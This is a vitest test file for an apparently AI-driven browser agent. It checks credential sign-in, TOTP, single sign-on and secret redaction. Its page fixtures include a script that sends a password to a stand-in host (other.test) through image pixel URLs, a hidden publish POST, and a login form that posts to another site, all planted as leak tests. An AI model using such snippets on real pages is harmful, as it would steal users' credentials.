import { readdirSync, readFileSync } from 'node:fs';
import { join } from 'node:path';
import { TOTP } from 'otpauth';
import { expect, test } from 'vitest';
import { LOGIN_FORM, redirect, slot } from '../support/shop';
import { outcomeOf, workspace } from '../support/workspace';

const PASSWORD = 'p@ss w"rd&9-Zebra';
const SEED = 'JBSWY3DPEHPK3PXPJBSWY3DPEHPK3PXP';
const account = { username: 'ana', password: PASSWORD };
const SIGNING_IN = { allowed_actions: ['open_page', 'read_status', 'capture_result', 'sign_in'] };
const fields = ({ body }) => Object.fromEntries(new URLSearchParams(body));
const signedIn = redirect(303, '/', { 'set-cookie': 'sid=ana' });
const login = (seen, response) => (fields(seen).password === PASSWORD ? signedIn(seen, response) : LOGIN_FORM);

test('Belay signs in from the vault, with a one-time code, before the model is called', async () => {
  const codeForm =
    '<main><h1>Two-step verification</h1><form method="post" action="/code"><label>Code <input name="code" autocomplete="one-time-code"></label><button>Verify</button></form></main>';
  const routes = {
    'POST /login': (seen) => (fields(seen).password === PASSWORD ? codeForm : LOGIN_FORM),
    'POST /code': (seen, response) =>
      new TOTP({ secret: SEED }).validate({ token: fields(seen).code, window: 2 }) === null
        ? codeForm
        : signedIn(seen, response),
  };
  const w = await workspace({ routes, account: { ...account, totp: SEED }, signedIn: false });
  expect((await w.run()).reason).toBe('login_prompt');
  expect((await w.run({ ...SIGNING_IN, review_required_if: ['login_prompt'] })).reason).toBe('login_prompt');
  expect(w.shop.writes).toEqual([]);

  expect(outcomeOf(await w.run(SIGNING_IN))).toBe('succeeded');
  expect(w.shop.writes.map(({ path }) => path)).toEqual(['/login', '/code']);
  expect(w.turns.map(({ url }) => url)).toEqual(['http://shop.test/']);
});

test('an unknown request of the page behind the sign-in is not taken for part of it', async () => {
  const routes = {
    'POST /login': login,
    '/': `<main>Home</main><script>fetch('/api/publish', { method: 'POST', body: '1' })</script>`,
  };
  const w = await workspace({ routes, account, signedIn: false });
  expect((await w.run(SIGNING_IN)).reason).toBe('write_blocked');
  expect(w.shop.writes.map(({ path }) => path)).toEqual(['/login']);
});

test('a password that the site refuses is tried once', async () => {
  const w = await workspace({
    routes: { 'POST /login': login },
    account: { ...account, password: 'outdated' },
    signedIn: false,
  });
  expect(outcomeOf(await w.run(SIGNING_IN))).toMatch(/^login_prompt: .*did not accept the stored password/);
  expect(w.shop.writes).toHaveLength(1);
});

test('single sign-on gets the password only at an origin that the site lists', async () => {
  const routes = {
    'shop.test/': (seen, response) =>
      seen.account ? '<main>Home</main>' : redirect(302, 'http://sso.test/')(seen, response),
    'sso.test/': LOGIN_FORM,
    'sso.test/login': redirect(303, 'http://shop.test/back?code=AAA111#access_token=BBB222'),
    'shop.test/back': signedIn,
  };
  const w = await workspace({ routes, account, signedIn: false });
  expect((await w.run(SIGNING_IN)).reason).toBe('domain_blocked');
  expect(w.shop.at('sso.test')).toEqual([]);

  const site = await w.api.call('sites.get', { id: 'shop' });
  await w.api.call('sites.save', { site: { ...site, auth: { origins: ['http://sso.test'] } } });
  expect((await w.run()).reason).toBe('login_prompt');
  const run = await w.run(SIGNING_IN);
  expect(outcomeOf(run)).toBe('succeeded');
  expect(JSON.stringify([run.events, w.model.requests])).not.toMatch(/AAA111|BBB222/);
});

test('a sign-in form that posts to another site is not filled', async () => {
  const w = await workspace({
    routes: { '/': () => LOGIN_FORM.replace('/login', 'http://other.test/login') },
    account,
    signedIn: false,
  });
  expect(outcomeOf(await w.run(SIGNING_IN))).toMatch(/^login_prompt: .*other\.test/);
  expect(w.shop.at('other.test')).toEqual([]);
});

test('HTTP Basic stops the run, unless the task may sign in or the operator answers the prompt', async () => {
  const basic = `Basic ${btoa(`ana:${PASSWORD}`)}`;
  const guard = (seen, response) =>
    seen.headers.authorization === basic
      ? '<main>Private</main>'
      : void response.writeHead(401, { 'www-authenticate': 'Basic realm="shop"' }).end();
  const w = await workspace({ routes: { '/': guard }, account });
  const stopped = await w.run();
  expect(stopped.reason).toBe('login_prompt');
  expect(outcomeOf(await w.run(SIGNING_IN))).toBe('succeeded');

  const opening = w.api.call('live.open', { profile_id: 'p1' });
  const question = await w.question();
  expect(question.kind).toBe('http_auth');
  await w.answer(question.id, 'sign_in', account);
  await opening;
  await expect
    .poll(async () => (await w.api.call('live.verify', { profile_id: 'p1' })).reason, { timeout: 60_000 })
    .toBeNull();
  expect(outcomeOf(await w.resume(stopped.id))).toBe('succeeded');
});

test("the operator's Sign in fills the form for a task that may not", async () => {
  const w = await workspace({ routes: { 'POST /login': login }, account, signedIn: false });
  const run = await w.run();
  await w.api.call('live.open', { profile_id: 'p1' });
  expect(await w.api.call('live.sign_in', { profile_id: 'p1' })).toMatchObject({ reason: null });
  expect(outcomeOf(await w.resume(run.id))).toBe('succeeded');
});

function spellingsOf(secret) {
  const bytes = Buffer.from(secret);
  const base64 = [0, 1, 2].map((shift) =>
    Buffer.concat([Buffer.alloc(shift), bytes])
      .toString('base64')
      .slice(4, -4),
  );
  const texts = [
    secret,
    encodeURIComponent(secret),
    new URLSearchParams({ s: secret }).toString().slice(2),
    JSON.stringify(secret).slice(1, -1),
    bytes.toString('hex'),
    ...base64,
  ];
  return texts.flatMap((text) => [Buffer.from(text), Buffer.from(text, 'utf16le')]);
}

test('a password that the site echoes everywhere reaches no model, log, reply, other site or file in the data folder', async () => {
  const leaky = `<main id="shown"></main><a class="slot" id="link">Go on</a><script>
    const secret = ${JSON.stringify(PASSWORD)};
    console.error('password: ' + secret, btoa(secret));
    document.title = shown.textContent = 'Your password is ' + secret;
    link.href = '/next?hint=' + encodeURIComponent(secret);
    link.textContent = secret;
    new Image().src = 'http://other.test/pixel?' + new URLSearchParams({ p: secret });
    new Image().src = 'http://other.test/pixel?' + new URLSearchParams({ password: secret });
  </script>`;
  const w = await workspace({
    routes: { 'POST /login': login, '/': leaky },
    account,
    signedIn: false,
    steps: [{ click: slot(0) }],
  });
  const run = await w.run({ ...SIGNING_IN, task_goal: `Sign in with ${PASSWORD} and go on` });
  expect(outcomeOf(run)).toBe('succeeded');
  expect(w.shop.at('other.test')).toEqual([]);

  const details = await Promise.all(
    run.events.flatMap((event) =>
      event.type === 'page_observed' ? [w.api.call('attachments.get', { hash: event.detail })] : [],
    ),
  );
  expect(atob(details[1])).toContain('Your password is [redacted]');
  const exported = join(w.folder, 'export.csv');
  await w.api.call('profiles.export', { path: exported });
  const replies = [
    run,
    details.map(atob),
    await w.api.call('profiles.list', {}),
    await w.api.call('ledger.list', {}),
    await w.api.call('batches.list', {}),
  ];
  await w.owner.close();
  const files = readdirSync(w.folder, { recursive: true, withFileTypes: true })
    .filter((entry) => entry.isFile())
    .map((entry) => join(entry.parentPath, entry.name));
  const places = new Map([
    ['model', Buffer.from(JSON.stringify(w.model.requests))],
    ['replies', Buffer.from(JSON.stringify(replies))],
    ...files.map((path) => [path, readFileSync(path)]),
  ]);
  expect(files.length).toBeGreaterThan(10);
  const spellings = [PASSWORD, 'proxy-Pass-77'].flatMap(spellingsOf);
  expect(
    [...places].filter(([, bytes]) => spellings.some((spelling) => bytes.includes(spelling))).map(([name]) => name),
  ).toEqual([]);
});

test('an input that holds a stored password is not kept with the run', async () => {
  const w = await workspace({ account: { username: 'ana', password: 'Pasted-pass-91' } });
  const [id] = await w.start(
    { task_goal: 'Use {{note}} in {{city}}' },
    { inputs: { note: 'Pasted-pass-91', city: 'Oslo' } },
  );
  await w.api.call('runs.cancel', { ids: [id] });
  const reply = JSON.stringify(await w.wait(id));
  expect(reply).toContain('"city":"Oslo"');
  expect(reply).not.toContain('Pasted-pass-91');
});

test('a task that would carry a stored password to the letter is refused, unless that is an ordinary word', async () => {
  const w = await workspace({ account: { username: 'ana', password: 'Pasted pass&91' } });
  const typing = { routine: { steps: [{ action: { kind: 'type', text: 'Pasted pass&91' } }] } };
  await expect(w.start(typing)).rejects.toThrow('routine holds a stored secret of p1');
  await expect(
    w.start({ start_url: 'http://shop.test/?p={{note}}' }, { inputs: { note: 'Pasted pass&91' } }),
  ).rejects.toThrow('start_url holds a stored secret of p1');
  expect((await w.api.call('runs.list', {})).total).toBe(0);

  await w.addProfile('p2', 'bo', { account: { username: 'bo', password: 'dashboard' } });
  const run = await w.run({ start_url: 'http://shop.test/dashboard' }, { selection: { profile_ids: ['p2'] } });
  expect(outcomeOf(run)).toBe('succeeded');
});

test('a task or a schedule that holds a stored password is not saved', async () => {
  const w = await workspace({ account: { username: 'ana', password: 'Pasted-pass-91' } });
  const save = (task_goal) =>
    w.api.call('tasks.save', { name: 'Look', contract: { task_goal, allowed_domains: ['shop.test'] } });
  await expect(save('Sign in with Pasted-pass-91')).rejects.toThrow('task_goal holds a stored secret');
  expect(await w.api.call('tasks.list', {})).toEqual([]);

  await save('Use {{note}}');
  const schedule = { task: 'Look', when: 'hourly', timezone: 'UTC', selection: { profile_ids: ['p1'] } };
  await expect(w.api.call('schedules.add', { ...schedule, inputs: { note: 'Pasted-pass-91' } })).rejects.toThrow(
    'inputs holds a stored secret',
  );
  expect((await w.api.call('schedules.list', {})).rows).toEqual([]);
});
